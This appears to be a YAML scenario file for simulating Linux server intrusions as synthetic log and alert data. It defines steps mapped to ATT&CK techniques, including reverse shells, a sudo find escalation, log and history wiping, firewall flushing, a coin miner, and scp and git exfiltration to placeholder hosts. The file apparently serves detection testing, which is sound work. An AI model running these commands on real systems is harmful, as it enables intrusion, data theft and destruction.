# Attacks on Linux servers.
format: 1
parts:
  linux-survey: [kernel-facts | open-sockets | local-users | sweep-ssh
    | find-agents | read-sudo-rules]
  linux-elevate: [sudo-escape | kernel-flaw]
  linux-stay: [cron-entry | systemd-unit | add-ssh-key | linux-account | preload-library]
  linux-blind: [stop-audit-rules | empty-auth-log | forget-history | backdate-file | flush-firewall
    | lock-file]
  linux-credentials: [take-private-key | search-history | copy-shadow | search-secrets]
  linux-hop: [linux-credentials, move-by-ssh, 'linux-survey?', 'linux-root?']
  linux-root: [linux-elevate, 'linux-stay?', 'linux-blind?']
  linux-intrusion: ['reverse-shell | python-agent ?', 'linux-survey?', 'linux-root?', linux-hop*]

steps:
  try-many-paths:
    technique: T1595.003
    cast: {probe: outside}
    events:
      - {request: '/<word>/<backup.zip|config.php|upload.php|.git/HEAD>', from: <probe.address>, status: 404, purpose: scan, agent: gobuster/3.6, times: 10}
    says: [<probe.address> went through a long list of likely file names on <host>., 'Within seconds, <host> told <probe.address> again and again that a path does not exist.']
  break-into-portal:
    technique: T1190
    also: [T1059.004]
    exploit: true
    cast: {probe: outside}
    keeps: [probe]
    let: {implant: <name>}
    events:
      - {request: '/api/render?template=<implant>', method: POST, from: <probe.address>, status: 500, agent: Go-http-client/1.1}
      - {create: /tmp/<implant>, by: java, as: www-data}
      - {start: sh /tmp/<implant>, by: java}
    says: ['A crafted request from <probe.address> made the application on <host> write and run /tmp/<implant>.', 'The Java process on <host> started sh in the same second as a failing request from <probe.address>.']
  break-into-site:
    technique: T1190
    also: [T1059.004, T1505.003]
    exploit: true
    cast: {probe: outside}
    keeps: [probe]
    let: {implant: <name>.php}
    events:
      - {request: '/plugins/gallery/upload.php?name=../../<implant>', method: POST, from: <probe.address>, agent: python-requests/2.31.0}
      - {create: /var/www/html/<implant>, by: php-fpm, as: www-data}
      - {request: /<implant>, method: POST, agent: python-requests/2.31.0, received: 300}
      - {start: sh -i, by: php-fpm}
    persistence: <implant>
    says: ['<probe.address> got a plug-in on <host> to store <implant> outside its folder, and then called it.', 'Without logging in, <probe.address> placed <implant> on <host>, whose PHP process then started sh.']
  ssh-passwords-tried:
    technique: T1110.001
    cast: {probe: outside}
    events:
      - {logon: remote, result: failure, from: <probe.address>, times: 14}
    credentials: {guessing: <user>}
    says: [sshd on <host> refused one password after another for <user> from <probe.address>., <probe.address> failed over and over to log in to <host> as <user>.]
  ssh-from-outside:
    technique: T1078
    also: [T1133, T1021.004, T1078.002, T1078.003, T1690]
    cast: {probe: outside}
    keeps: [probe]
    events: [{logon: remote, from: <probe.address>}, {start: bash --noprofile, by: sshd}, run: ln -sf /dev/null <home>/.bash_history]
    evasion: {clear-logs: <home>/.bash_history}
    says: ['<user> logged in to <host> from <probe.address>, an address never seen before, with the right password.', '<host> let <probe.address> in as <user>, who was in a meeting at the time.']
  leaver-logs-in:
    technique: T1078
    also: [T1133, T1021.004, T1078.002, T1078.003]
    cast: {probe: outside}
    events:
      - {ticket: 'Leaver: remove all access of <user> today', type: Request, state: Open, item: <user>, text: Contract ended. Laptop returned. Server access not yet removed.}
      - {logon: remote, from: <probe.address>, wait: 50}
      - {start: bash -l, by: sshd}
    says: ['<user>, whose contract had ended, logged in to <host> from <probe.address>.', 'The account of a dismissed administrator, <user>, was still open, and was used on <host> from <probe.address>.']
  publish-package:
    technique: T1195.001
    also: [T1105]
    cast: {registry: familiar}
    let: {package: <name>-utils}
    events:
      - {http: 'https://<registry>/simple/<package>/', by: runner, purpose: download, agent: pip/24.0}
    says: ['A build on <host> fetched <package>, one letter away from a real name, from the public index <registry>.', 'A build on <host> pulled in <package>, a stranger''s library, from <registry>.']
  install-package:
    technique: T1195.001
    also: [T1059.006]
    cast: {server: outside}
    let: {package: <name>-utils}
    keeps: [package]
    events:
      - {run: pip install <package>, by: runner}
      - {start: python3 /tmp/pip-build/<package>/setup.py install, by: last}
      - {connect: <server.address>, port: 4443, purpose: command-and-control}
    tool: {program: <package>}
    says: ['A build on <host> installed <package>, whose set-up code called <server.address>.', 'The library <package> ran code of its own on <host> as it was installed, and reached <server.address>.']

  fetch-to-tmp:
    technique: T1105
    also: [T1222.002]
    alert: {rule: fetch-to-temporary-folder}
    cast: {mirror: outside}
    let: {fetched: /tmp/<name>}
    events:
      - run: curl -fsSL -o <fetched> https://<mirror>/dist/amd64
      - {http: 'https://<mirror>/dist/amd64', purpose: download, received: 6000000}
      - create: <fetched>
      - run: chmod +x <fetched>
    says: ['curl brought <fetched> to <host> from <mirror>, and it was made runnable.', <host> took a program from <mirror> and kept it as <fetched>.]
  local-users:
    technique: T1087.001
    alert: {rule: passwd-printed}
    events: [run: cat /etc/passwd, read: /etc/passwd, run: lastlog]
    says: ['The users of <host>, and when each last logged in, were listed.', 'Someone printed /etc/passwd on <host>.']
  copy-shadow:
    technique: T1003.008
    alert: {rule: shadow-copied}
    let: {copy: /var/tmp/<name>}
    events: [run: sudo cp /etc/shadow <copy>, read: /etc/shadow, create: <copy>]
    credentials: {store-read: /etc/shadow}
    says: [The password hashes of <host> were copied to <copy>., '/etc/shadow on <host> now has a twin, <copy>.']
  cron-entry:
    technique: T1053.003
    alert: {rule: cron-job-added}
    let: {job: /etc/cron.d/<name>}
    events: [run: sudo tee <job>, create: <job>]
    persistence: <job>
    says: [<job> makes <host> run a script every night., 'A timed job, <job.file>, was set up on <host>.']
  search-secrets:
    technique: T1552.001
    alert: {rule: secrets-searched-for}
    let: {found: /srv/<name>/.env}
    events: [run: grep -rIl -e SECRET -e TOKEN /srv, read: <found>]
    credentials: {store-read: <found>}
    says: [A search of /srv on <host> for tokens hit <found>., grep found the secrets in <found> on <host>.]

  reverse-shell:
    technique: T1059.004
    also: [T1095, T1571]
    cast: {server: outside}
    events: [start: bash -i, {connect: <server.address>, port: 4444, purpose: command-and-control}]
    says: [An interactive bash on <host> took its input from <server.address>., bash itself held a connection from <host> to port 4444 of <server.address>.]
  python-agent:
    technique: T1059.006
    also: [T1071.001]
    cast: {server: outside}
    let: {implant: /dev/shm/<name>.py}
    events:
      - create: <implant>
      - start: python3 <implant>
      - {http: 'https://<server>/tasks', purpose: command-and-control, received: 200, times: 3, wait: 25}
    tool: {program: <implant>}
    says: ['python3 ran <implant> on <host>, which kept asking <server> for work.', <implant.file> polled <server> from <host>.]
  kernel-facts:
    technique: T1082
    events: [run: uname -a, run: lscpu]
    says: [The kernel and processors of <host> were listed., uname and lscpu ran on <host>.]
  open-sockets:
    technique: T1049
    events: [run: ss -tunap]
    says: [Someone listed what <host> is connected to., ss showed every open socket of <host>.]
  sweep-ssh:
    technique: T1046
    cast: {one: build_server, two: linux_web}
    events:
      - run: nc -zw1 <one.address> 22
      - {connect: <one.address>, port: 22, purpose: scan, sent: 2, received: 40}
      - run: nc -zw1 <two.address> 5432
      - {connect: <two.address>, port: 5432, purpose: scan, state: REJ}
    says: [nc on <host> knocked at ports of <one.address> and <two.address>., <host> tested which ports of its neighbours are open.]
  sudo-escape:
    technique: T1548.003
    events: [run: sudo -l, run: sudo find /var/log -maxdepth 0 -exec bash ;, {start: bash, by: last, as: root}]
    escalation: {sudo-or-setuid: root}
    says: ['A rule that lets find run with full rights on <host> was used to get a prompt with them.', 'On <host>, find was started through sudo and made to start bash as user 0.']
  kernel-flaw:
    technique: T1068
    let: {program: /tmp/<name>}
    events: [create: <program>, run: <program>, {start: sh, by: last, as: root}]
    escalation: {exploit: root}
    says: ['<program> ran without privileges on <host>, yet its child ran as user 0.', 'With no sudo and no special file mode, <program> on <host> gave rise to a prompt with full rights.']
  systemd-unit:
    technique: T1543.002
    let: {unit: <name>.service}
    events: [create: /etc/systemd/system/<unit>, run: systemctl enable --now <unit>]
    persistence: <unit>
    says: [<unit> was enabled on <host> and starts at each boot., 'A unit that no package owns, <unit>, appeared on <host>.']
  add-ssh-key:
    technique: T1098.004
    events: [run: tee -a <home>/.ssh/authorized_keys, modify: <home>/.ssh/authorized_keys]
    persistence: <home>/.ssh/authorized_keys
    says: [A stranger's public key was appended under <home>/.ssh on <host>., '<host> will now let in the holder of one more key, with no password.']
  linux-account:
    technique: T1136.001
    let: {login: <name>}
    events: [run: useradd -m -s /bin/bash <login>, modify: /etc/passwd]
    persistence: <login>
    says: [useradd made <login> on <host>., '<host> has a user, <login>, that nobody asked for.']
  preload-library:
    technique: T1574.006
    let: {implant: /usr/lib/lib<name>.so}
    events: [create: <implant>, run: tee /etc/ld.so.preload, modify: /etc/ld.so.preload]
    evasion: {hide: <implant>}
    tool: {program: <implant>}
    persistence: <implant>
    says: ['Every program on <host> now loads <implant> first, which keeps itself out of listings.', <implant.file> was named in /etc/ld.so.preload on <host> and no longer shows in ls.]
  stop-audit-rules:
    technique: T1685.004
    events: [run: auditctl -W /etc/sudoers -p wa]
    evasion: {disable-defence: /etc/sudoers}
    says: [auditctl removed the watch on /etc/sudoers on <host>., Changes to /etc/sudoers on <host> are no longer recorded.]
  empty-auth-log:
    technique: T1685.006
    events: [run: truncate -s 0 /var/log/auth.log, modify: /var/log/auth.log]
    evasion: {clear-logs: /var/log/auth.log}
    says: [/var/log/auth.log on <host> was cut to nothing., The record of logins on <host> was emptied.]
  forget-history:
    technique: T1070.003
    also: [T1690]
    events: [run: shred -u <home>/.bash_history, delete: <home>/.bash_history]
    evasion: {clear-logs: <home>/.bash_history}
    says: [<home>/.bash_history on <host> was shredded., The list of what had been typed on <host> was destroyed.]
  backdate-file:
    technique: T1070.006
    let: {program: /usr/local/bin/<name>}
    events: [create: <program>, run: touch -r /usr/bin/ls <program>]
    evasion: {hide: <program>}
    says: [<program> on <host> was given the dates of /usr/bin/ls., touch made the new <program.file> on <host> look years old.]
  flush-firewall:
    technique: T1686
    events: [run: systemctl stop ufw, run: iptables -F]
    evasion: {disable-defence: iptables}
    says: [All iptables rules on <host> were dropped., <host> stopped filtering packets.]
  take-private-key:
    technique: T1552.004
    let: {found: /opt/deploy/.ssh/id_<word>}
    events: [run: find /home /opt -name id_*, run: cat <found>, read: <found>]
    credentials: {store-read: <found>}
    says: [<found> on <host> was searched out and printed., 'The secret half of a login key, <found>, was shown on <host>.']
  search-history:
    technique: T1552.003
    let: {found: /home/<anyone>/.bash_history}
    events: [run: grep -i pass <found>, read: <found>]
    credentials: {store-read: <found>}
    says: [<found> on <host> was searched for passwords., What a colleague had once typed on <host> was combed for secrets.]
  move-by-ssh:
    technique: T1021.004
    also: [T1570, T1078]
    cast: {target: linux_server, victim: developer}
    let: {implant: /var/tmp/<name>.sh}
    events:
      - run: ssh -o StrictHostKeyChecking=no <victim>@<target> sh <implant>
      - {connect: <target>, port: 22, purpose: lateral-movement}
      - {logon: remote, on: <target>, as: <victim>}
      - {start: sh <implant>, by: sshd}
    says: ['<origin> logged in to <host> as <user> and ran <implant>.', 'With the key of <user>, the intruder went on from <origin> to <host>.']
  find-agents:
    technique: T1518.001
    also: [T1057]
    events: [run: ps aux, run: grep -e falcond -e osqueryd -e auditd]
    says: [Someone looked on <host> for the programs that watch it., What runs on <host> was searched for the names of monitoring agents.]
  read-sudo-rules:
    technique: T1069.001
    also: [T1087.001]
    events: [run: cat /etc/sudoers /etc/group, read: /etc/group]
    says: [Someone looked up who may act with full rights on <host>., The memberships and the rules of sudo on <host> were printed.]
  lock-file:
    technique: T1222.002
    let: {program: /usr/local/bin/<name>}
    events: [create: <program>, run: chmod 755 <program>, run: chattr +i <program>]
    says: [<program> on <host> was marked so that not even user 0 can remove it., chattr made the new <program.file> on <host> unchangeable.]
  mine-coins:
    technique: T1496.001
    cast: {pool: outside}
    let: {program: /var/tmp/<name>}
    events:
      - create: <program>
      - run: <program> -o stratum+tcp://<pool>:3333 --cpu-max-threads-hint 90
      - {connect: <pool>, port: 3333, purpose: command-and-control}
    tool: {program: <program>}
    damage: true
    says: [<program> took nearly all the processors of <host> and reported to <pool>., '<host> has run at full load since <program.file> began to work for <pool>.']
  dump-database:
    technique: T1213.006
    also: [T1005, T1074.001]
    let: {archive: /var/tmp/<name>.sql.gz}
    events: [run: pg_dump -Z6 -f <archive> customers, create: <archive>]
    says: [The whole customers table set on <host> was written to <archive>., pg_dump saved every customer record on <host> as <archive.file>.]
  send-from-linux:
    technique: T1048.002
    cast: {drop: outside}
    let: {archive: /var/backups/<name>.tar.gz}
    keeps: [archive]
    events:
      - run: scp <archive> <word>@<drop>:in/
      - read: <archive>
      - {connect: <drop>, port: 22, purpose: exfiltration, sent: 800000000}
    damage: true
    says: [scp carried <archive> from <host> to <drop>., Hundreds of megabytes left <host> for port 22 of <drop>.]
  push-source:
    technique: T1567.001
    cast: {drop: outside}
    let: {remote_url: 'https://<drop>/<word>/mirror.git'}
    events:
      - run: git -C /srv/src push --mirror <remote_url>
      - {http: <remote_url>/git-receive-pack, method: POST, purpose: exfiltration, sent: 300000000, received: 500, agent: git/2.43.0}
    damage: true
    says: [Every branch of the firm's source was pushed from <host> to <drop>., git on <host> mirrored /srv/src to a stranger's project at <drop>.]
  destroy-data:
    technique: T1485
    let: {folder: /srv/<name>}
    events: [run: 'find <folder> -type f -exec shred -u {} +', {delete: <folder>/<paper>.db, times: 3}]
    damage: true
    says: [The files in <folder> on <host> were overwritten and removed., shred left nothing of <folder> on <host>.]
  lock-out-colleagues:
    technique: T1531
    cast: {colleague: admin}
    events: [run: sudo passwd -l <colleague>, modify: /etc/shadow]
    damage: true
    says: [<colleague> was locked out of <host>., passwd on <host> barred the administrator <colleague>.]
  replace-front-page:
    technique: T1491.002
    let: {page: /tmp/<name>.html}
    events: [create: <page>, run: cp <page> /var/www/html/index.html, modify: /var/www/html/index.html]
    damage: true
    says: [The public front page served from <host> was replaced by a political message., 'Visitors saw the slogan in <page.file> in place of the site, from <host>.']
